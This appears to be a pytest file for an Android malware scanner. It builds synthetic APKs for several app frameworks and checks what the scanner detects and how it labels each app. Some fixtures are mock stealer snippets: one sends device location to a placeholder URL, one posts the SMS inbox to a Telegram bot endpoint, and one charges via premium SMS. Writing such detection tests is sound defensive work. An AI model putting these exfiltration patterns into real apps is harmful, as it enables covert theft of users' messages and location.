"""Framework profiles and packers, on small apps around the files of tests/frameworks."""

import shutil
import sys
import zipfile

import pytest
from conftest import ROOT
from test_agents import backend, claim  # noqa: F401

sys.path.insert(0, str(ROOT / "tests" / "frameworks"))
import formats

MANIFEST = """<manifest xmlns:android="http://schemas.android.com/apk/res/android" package="a.b">
<application><activity android:name="a.Main" android:exported="true"/></application></manifest>"""
CONFIG = """<widget><feature name="Texts">
<param name="android-package" value="a.Sender"/></feature></widget>"""

READ_SMS = "invoke-virtual {v0}, Landroid/telephony/SmsMessage;->getMessageBody()Ljava/lang/String;"
LOCATE = (
    "invoke-virtual {v0, v0}, Landroid/location/LocationManager;"
    "->getLastKnownLocation(Ljava/lang/String;)Landroid/location/Location;"
)
SEND_SMS = (
    "invoke-virtual/range {v0 .. v5}, Landroid/telephony/SmsManager;->sendTextMessage("
    + "Ljava/lang/String;" * 3
    + "Landroid/app/PendingIntent;" * 2
    + ")V"
)


def method(name, *lines, annotation=""):
    marked = f".annotation runtime {annotation}\n.end annotation\n" if annotation else ""
    body = "\n".join(lines)
    return f".method public {name}\n{marked}.locals 6\n{body}\nreturn-void\n.end method\n"


def smali(name, *members, base="Ljava/lang/Object;", kind="public"):
    return f".class {kind} {name}\n.super {base}\n" + "\n".join(members) + "\n"


def action(name):
    equals = "invoke-virtual {v0, v1}, Ljava/lang/String;->equals(Ljava/lang/Object;)Z"
    return f'const-string v0, "{name}"\n{equals}'


CLASSES = {
    "none": "",
    "react_native": smali("Lcom/facebook/react/bridge/NativeModule;", kind="interface abstract")
    + smali(
        "La/Box;",
        ".implements Lcom/facebook/react/bridge/NativeModule;",
        method("getName()V", 'const-string v0, "SmsBox"'),
        method(
            "list()V",
            "invoke-direct {p0}, La/Box;->read()V",
            annotation="Lcom/facebook/react/bridge/ReactMethod;",
        ),
        method("read()V", READ_SMS),
        method("notOffered()V", LOCATE),
    ),
    # As R8 leaves it: only the registrant and the messages keep their names.
    "flutter": smali(
        "Lq/H;", ".method public abstract a(Lq/C;Lq/R;)V\n.end method", kind="interface abstract"
    )
    + smali(
        "Lq/M;",
        method(
            "b()V",
            "invoke-interface {v0, v1, v2}, Lq/H;->a(Lq/C;Lq/R;)V",
            'const-string v0, "Failed to handle method call"',
            'const-string v0, "flutter/lifecycle"',
        ),
    )
    + smali(
        "Lio/flutter/plugins/GeneratedPluginRegistrant;",
        method(
            "registerWith()V",
            "new-instance v0, Lq/P;",
            'const-string v0, "Error registering plugin inbox, dev.inbox.InboxPlugin"',
        ),
    )
    + smali(
        "Lq/P;",
        ".implements Lq/H;",
        method("c()V", 'const-string v0, "plugins.invalid/sms"'),
        method("a(Lq/C;Lq/R;)V", action("list"), READ_SMS),
    )
    + smali(
        "Lq/S;", method("d()V", 'const-string v0, "app.invalid/shell"', "new-instance v0, Lq/L;")
    )
    + smali("Lq/L;", ".implements Lq/H;", method("a(Lq/C;Lq/R;)V", action("where"), LOCATE)),
    "unity": smali("Lcom/unity3d/player/UnityPlayer;")
    + smali("Lgame/Helper;", method("locate()V", LOCATE), method("unnamed()V", READ_SMS)),
    "cordova": smali("Lorg/apache/cordova/CordovaWebView;")
    + smali(
        "La/Sender;",
        method("execute()V", action("send"), SEND_SMS),
        base="Lorg/apache/cordova/CordovaPlugin;",
    ),
    # R8 renames its base class and its annotations.
    "capacitor": smali("Lq/B;")
    + smali("Lq/M;", kind="interface abstract annotation")
    + smali("Lcom/getcapacitor/plugin/WebView;", base="Lq/B;")
    + smali("Lorg/apache/cordova/CordovaWebView;")
    + smali(
        "La/Where;",
        ".annotation runtime Lq/A;",
        'name = "Geo"\n.end annotation',
        method("position()V", LOCATE, annotation="Lq/M;"),
        base="Lq/B;",
    ),
    "cocos": smali("Lorg/cocos2dx/lib/Cocos2dxHelper;")
    + smali("Lgame/Pay;", method("charge()V", SEND_SMS)),
    "python": smali("Lorg/kivy/android/PythonActivity;"),
    "packed": smali("Lcom/stub/StubApp;"),
}

BUNDLE = "assets/index.android.bundle"
LIBAPP = "lib/arm64-v8a/libapp.so"
SMS_BOX = {"SmsBox": ["sms.read"]}
CHANNELS = {"inbox": ["sms.read"], "app.invalid/shell": ["location.read"]}
MANAGER = {"android.telephony.SmsManager": ["sms.send"]}
GEO = f'registerPlugin("Geo").position().then(at => fetch("{formats.URL}", at))'.encode()
PAY = b'\nluaj.callStaticMethod("game/Pay", "charge")'

# The framework, its classes, its script, and the bridges that the script names.
CASES = {
    "hermes": ("react_native", "react_native", BUNDLE, formats.hermes(96), SMS_BOX),
    "renamed hermes": ("react_native", "none", "res/raw/logo.png", formats.hermes(98), {}),
    "renamed metro": ("react_native", "react_native", "assets/a.txt", formats.metro(), SMS_BOX),
    "ram": ("react_native", "none", BUNDLE, formats.ram_bundle(), {}),
    "snapshot": ("flutter", "flutter", LIBAPP, formats.dart_snapshot(True), CHANNELS),
    "renamed snapshot": (
        "flutter",
        "flutter",
        "lib/x86/libx.so",
        formats.dart_snapshot(False),
        CHANNELS,
    ),
    "kernel": (
        "flutter",
        "none",
        "assets/flutter_assets/kernel_blob.bin",
        formats.dart_kernel(),
        {},
    ),
    "il2cpp": (
        "unity",
        "unity",
        "assets/m.dat",
        formats.il2cpp(31),
        MANAGER | {"game.Helper": ["location.read"]},
    ),
    "mono": ("unity", "none", "assets/bin/Data/Managed/Game.dll", formats.assembly(), MANAGER),
    "maui": ("dotnet", "none", "assemblies/assemblies.blob", formats.assembly_store(), MANAGER),
    "cordova": (
        "cordova",
        "cordova",
        "assets/www/index.html",
        formats.page(),
        {"Texts": ["sms.send"]},
    ),
    "capacitor": (
        "capacitor",
        "capacitor",
        "assets/public/main.js",
        GEO,
        {"Geo": ["location.read"]},
    ),
    "cocos": (
        "cocos",
        "cocos",
        "assets/src/main.lua",
        formats.lua() + PAY,
        {"game/Pay": ["sms.send"]},
    ),
}


@pytest.fixture
def make(build_app, tmp_path):
    def make(classes, files, main="", config=CONFIG):
        main = smali("La/Main;", main, base="Landroid/app/Activity;")
        sources = {
            "AndroidManifest.xml": MANIFEST,
            "classes.smali": main + CLASSES.get(classes, classes),
        }
        app = shutil.copy(build_app(sources | {"res/xml/config.xml": config}), tmp_path / "a.apk")
        with zipfile.ZipFile(app, "a", zipfile.ZIP_DEFLATED) as package:
            for name, content in files.items():
                package.writestr(name, content)
        return app

    return make


def major_gaps(report):
    return [gap for gap in report["coverage"]["gaps"] if gap["main_logic"]]


@pytest.mark.parametrize("case", CASES)
def test_each_profile_is_detected_and_read(tripod, make, case):
    profile, classes, file, content, named = CASES[case]
    app = make(classes, {file: content})
    (report,) = tripod.json("scan", app)
    (framework,) = report["frameworks"]
    assert (framework["id"], report["verdict"]["label"]) == (profile, "unknown")
    assert framework["signs"]
    assert [(script["file"], script["problem"]) for script in framework["scripts"]] == [(file, "")]
    assert ("foreign-logic", file) in [(gap["kind"], gap["where"]) for gap in major_gaps(report)]
    assert named == {
        bridge["name"]: [ability["capability"] for ability in bridge["abilities"]]
        for bridge in framework["bridges"]
        if bridge["uses"]
    }
    own = {i["value"]: i for i in report["indicators"] if not i["library"] and i["type"] == "url"}
    assert list(own) == [formats.URL]

    use = own[formats.URL]["uses"][0]
    (part,) = tripod.json("inspect", app, "code", use["method"])[0]["methods"]
    assert any(
        use["code"] in line["text"] and line["offset"] == use["offset"] for line in part["lines"]
    )
    (found,) = tripod.json("inspect", app, "search", "SCRIPT.invalid/v1")
    assert formats.URL in [text["value"] for text in found["strings"]]


def test_a_name_alone_is_no_sign(tripod, make):
    files = {BUNDLE: "notes", LIBAPP: "inert", "assets/www/cordova.js": "", "libjiagu.so": "inert"}
    (report,) = tripod.json("scan", make("none", files))
    assert (report["verdict"]["label"], report["frameworks"]) == ("benign", [])


@pytest.mark.parametrize("files", [{}, {BUNDLE: b"\x81\x02 encrypted"}])
def test_a_runtime_whose_logic_is_hidden_is_unknown(tripod, make, files):
    (report,) = tripod.json("scan", make("react_native", files))
    assert report["verdict"]["label"] == "unknown"
    assert "no script of its own could be read" in major_gaps(report)[0]["reason"]


def test_a_packer_is_named_and_never_benign(tripod, make):
    (report,) = tripod.json("scan", make("packed", {"assets/libjiagu_a64.so": b"\0inert"}))
    (packer,) = report["frameworks"]
    assert (packer["name"], packer["packer"], len(packer["signs"])) == ("Jiagu", True, 2)
    assert report["verdict"]["label"] == "unknown"


def test_boilerplate_crowds_out_nothing_and_hides_no_lookalike(tripod, make):
    noise = "".join(f'w("https://reactnative.dev/docs/{i}");' for i in range(900))
    lookalike = "https://reactnative.dev.host.invalid/x"
    script = f'var __BUNDLE_START_TIME__;{noise}f("{lookalike}")'
    (report,) = tripod.json("scan", make("none", {BUNDLE: script}))
    own = [i["value"] for i in report["indicators"] if not i["library"]]
    assert own == ["reactnative.dev.host.invalid", lookalike]


def urls(report, library):
    return {
        i["value"] for i in report["indicators"] if i["type"] == "url" and i["library"] == library
    }


def test_references_are_listed_apart_and_no_host_is_lost(tripod, make):
    references = {
        "https://a.invalid/types": "Call `check` in its place. Read more at {}",
        "https://b.invalid/docs/messages": "It was not found: {}",
        "https://c.invalid/core.html#Requests": "As in section 6 ({})",
        "https://github.com/some/one/issues/3": "{}",
        "https://github.com/some/other": "It has moved. See {}",
        "https://docs.g.invalid/api#limits": "{}",
    }
    own = {
        "https://d.invalid/pay": "Your parcel is held. See the details at {}",
        "https://e.invalid/docs/upload": "{}",
        "https://f.invalid/docs/a.js": "(function(){{ load('{}') }})()",
        "http://203.0.113.9/docs/": "See {}",
        "https://github.com/some/one/releases/download/1/a.apk": "{}",
        "https://github.com/facebook/react/files/1/a.zip": "{}",
    }
    calls = "".join(f'f("{text.format(url)}");' for url, text in (references | own).items())
    script = f'var __BUNDLE_START_TIME__;{calls}f("//www.bare.invalid/x")'
    (report,) = tripod.json("scan", make("none", {BUNDLE: script}))
    assert (urls(report, True), urls(report, False)) == (set(references), set(own))
    assert "www.bare.invalid" in [i["value"] for i in report["indicators"]]


BOT = "https://api.telegram.org/bot"


def test_a_frameworks_names_hide_nothing(tripod, make):
    classes = CLASSES["react_native"].replace("La/Box;", "Lcom/facebook/react/Box;")
    script = formats.metro() + f'f("{BOT}")'.encode()
    (report,) = tripod.json("scan", make(classes, {BUNDLE: script}))
    assert report["verdict"]["label"] == "suspicious"

    classes = CLASSES["flutter"].replace("app.invalid/shell", "flutter/platform")
    for call, is_library in (LOCATE, True), (SEND_SMS, False):
        (found,) = tripod.json("inspect", make(classes.replace(LOCATE, call), {}), "frameworks")
        bridges = {
            bridge["name"]: bridge["library"] for bridge in found["frameworks"][0]["bridges"]
        }
        assert bridges["flutter/platform"] == is_library

    script = f'cordova.exec(ok, null, "Texts", "send", ["{formats.URL}"])'
    for name in "assets/www/cordova.js", "assets/www/notes.txt":
        (report,) = tripod.json("scan", make("cordova", {name: f"run(() => {script})"}))
        assert urls(report, False) == {formats.URL}

    decoy = formats.dart_snapshot(True).replace(b"script.invalid", b"decoys.invalid")
    files = {"assets/arm64-v8a/libapp.so": decoy, LIBAPP: formats.dart_snapshot(True) + bytes(8)}
    (report,) = tripod.json("scan", make("flutter", files))
    assert formats.URL in urls(report, False)


def test_a_plugin_for_the_apps_own_notifications_reads_no_others(tripod, make):
    own = (
        "invoke-virtual {v0}, Landroid/service/notification/StatusBarNotification;"
        "->getNotification()Landroid/app/Notification;"
    )
    classes = CLASSES["react_native"].replace(READ_SMS, own)
    (report,) = tripod.json(
        "scan", make(classes, {BUNDLE: formats.metro() + f'f("{BOT}")'.encode()})
    )
    assert report["verdict"]["label"] == "unknown"


def test_cordovas_configuration_is_found_under_a_shortened_name(tripod, make, tmp_path):
    config = CONFIG.replace("</widget>", '<content src="https://page.invalid/app"/></widget>')
    app = make("cordova", {"assets/www/index.html": formats.page()}, config=config)
    with zipfile.ZipFile(app) as old, zipfile.ZipFile(tmp_path / "b.apk", "w") as new:
        for name in old.namelist():
            new.writestr(name.replace("xml/config", "Qq"), old.read(name))
    (report,) = tripod.json("scan", tmp_path / "b.apk")
    assert [bridge["name"] for bridge in report["frameworks"][0]["bridges"]] == ["Texts"]
    assert "https://page.invalid/app" in urls(report, False)


def test_a_runtime_that_is_only_named_is_unknown(tripod, make):
    (report,) = tripod.json("scan", make("python", {}))
    assert (report["verdict"]["label"], report["frameworks"][0]["id"]) == ("unknown", "kivy")


SHOW = method(
    "show()V", "invoke-virtual {v0, v1}, Landroid/webkit/WebView;->loadUrl(Ljava/lang/String;)V"
)
OFFER = method("inbox()V", READ_SMS, annotation="Landroid/webkit/JavascriptInterface;")
LONG = f"<script>{'draw(1);' * 3000}</script>"


@pytest.mark.parametrize(
    ("main", "other", "page", "label", "is_read"),
    [
        (SHOW, "", f"<html>{'Licence ' * 9000}", "benign", False),
        (SHOW, "", f"<html>{'Help ' * 9000}<script>fold()</script>", "benign", True),
        ("", "", LONG, "benign", False),
        ("", SHOW, LONG, "benign", True),
        (SHOW, "", LONG, "unknown", True),
        ("", SHOW, f"<form action={BOT}1/sendMessage>", "unknown", True),
        (SHOW + OFFER, "", "<script>app.inbox()</script>", "unknown", True),
        (SHOW + OFFER, "", f"<script>post('{BOT}', app.inbox())</script>", "suspicious", True),
    ],
    ids=["licence", "help", "never shown", "chart", "shell", "form", "bridge", "thief"],
)
def test_a_web_views_pages_are_weighed(tripod, make, main, other, page, label, is_read):
    app = make(smali("La/Part;", other), {"assets/a.html": page}, main=main)
    (report,) = tripod.json("scan", app)
    assert report["verdict"]["label"] == label
    assert [framework["id"] for framework in report["frameworks"]] == ["web_view"] * is_read


def test_pages_of_strings_run_on_from_the_code_into_the_scripts(tripod, make):
    texts = [f"text {i}" for i in range(4500)]
    app = make("react_native", {BUNDLE: "".join(f'f("{text}");' for text in texts)})
    listed = [text["value"] for text in tripod.json("inspect", app, "strings")[0]["strings"]]
    assert listed == ["SmsBox", *texts]
    assert len(tripod.json("inspect", app, "strings", BUNDLE)[0]["strings"]) == len(texts)
    assert "no script is named" in tripod.run("inspect", app, "strings", "x", status=2).stderr
    assert 'f("text 4499")' in tripod.run("inspect", app, "code", f"{BUNDLE}!@66380").stdout


@pytest.mark.parametrize("form", ["text", "markdown", "html"])
def test_the_evidence_is_shown_as_text(tripod, make, form):
    app = make("react_native", {"assets/<b>\x1b.hbc": formats.hermes(96)})
    printed = tripod.run("scan", app, "--format", form).stdout.replace("\\", "")
    for text in (
        "React Native",
        "holds Hermes bytecode 96",
        "is a class of its runtime",
        "reads SMS",
    ):
        assert text in printed
    assert "\x1b" not in printed
    assert form != "html" or "assets/<b>" not in printed


def test_an_explorer_reads_a_script_and_its_citation_is_checked(tripod, make, backend):  # noqa: F811
    app = make("react_native", {BUNDLE: formats.metro()})
    (bridge,) = tripod.json("inspect", app, "frameworks")[0]["frameworks"][0]["bridges"]
    use = bridge["uses"][0]

    def citing(code):
        evidence = [{"method": use["method"], "offset": use["offset"], "code": code}]
        return claim(evidence=evidence, techniques=[])

    actions = [{"tool": "frameworks", "subject": "", "offset": 0}]
    looking = {"notes": "", "actions": actions, "claim": None}
    backend.script["explorer"] = [looking, citing("wipe()"), citing("SmsBox.list(t=>fetch(")]
    tripod.env |= {"TRIPOD_MODEL_MAX_LEADS": "1"}
    (report,) = tripod.json("scan", app, "--model-url", backend.url, "--model", "m")
    dossier, looked_up, feedback = backend.prompts("explorer")[:3]
    assert "CreateClosure" in dossier
    assert use["method"] in dossier
    assert "JavaScript" in looked_up
    assert "not `wipe()`" in feedback
    (finding,) = [f for f in report["findings"] if f["proposed_by"].startswith("explorer")]
    assert (finding["evidence"][0]["method"], finding["evidence"][0]["grade"]) == (
        use["method"],
        "present",
    )
    assert "react_native" in finding["playbooks"]
